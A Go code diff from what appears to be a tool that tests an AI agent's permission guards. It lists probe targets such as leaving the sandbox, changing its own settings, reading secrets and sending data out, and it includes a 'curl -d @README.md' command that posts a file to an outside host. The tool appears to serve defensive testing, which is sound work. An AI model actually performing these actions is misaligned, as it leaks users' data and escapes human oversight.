@@ -27,7 +27,7 @@ const (
 )
 
 // Names lists the targets that have names.
-var Names = []string{Secrets, WriteOutside, OwnSettings, AnyCode, SendData, Push, PushMain, DestroyData, Publish}
+var Names = []string{Secrets, AnyCode, WriteOutside, OwnSettings, SendData, Push, PushMain, DestroyData, Publish}
 
 // Usual lists the targets that most people care about, given the secrets that were found.
 func Usual(r *resolve.Resolution, secrets SecretFiles) []*Target {
@@ -82,7 +82,7 @@ func mainBranch(r *resolve.Resolution) string {
 func writeOutside(r *resolve.Resolution) *Target {
 	usual := path.Join(path.Dir(r.Stack.Project), "example.txt")
 	return &Target{
-		Title: "write outside the project",
+		Title: "write outside",
 		Topic: "write outside",
 		Files: &Files{Family: rule.Edit, Paths: []string{usual}},
 		attempts: func(p *Prober) iter.Seq[attempt] {
@@ -116,7 +116,7 @@ func ownSettings(r *resolve.Resolution) *Target {
 		}
 	}
 	target := fileTarget(r, "", files)
-	target.Title = "change its own settings"
+	target.Title = "change its settings"
 	target.Topic = "change settings"
 	target.Guards = guards
 	return target
@@ -125,7 +125,8 @@ func ownSettings(r *resolve.Resolution) *Target {
 func anyCode(r *resolve.Resolution) *Target {
 	target := &Target{Title: "run any code", Topic: "run any code"}
 	if r.Sandbox.Runs() {
-		target.Title += " outside the sandbox"
+		target.Title = "leave the sandbox"
+		target.Topic = target.Title
 	}
 	target.attempts = func(p *Prober) iter.Seq[attempt] { return p.indirectly("id", need{noSandbox: true}) }
 	return target
@@ -166,7 +167,7 @@ func sendData() *Target {
 	const address = "https://" + elsewhere + "/data"
 	const post = "curl -d @README.md " + address
 	target := kind{
-		title: "send data to any host",
+		title: "send data out",
 		topic: "send data",
 		others: [][2]string{
 			{post, "curl *"},
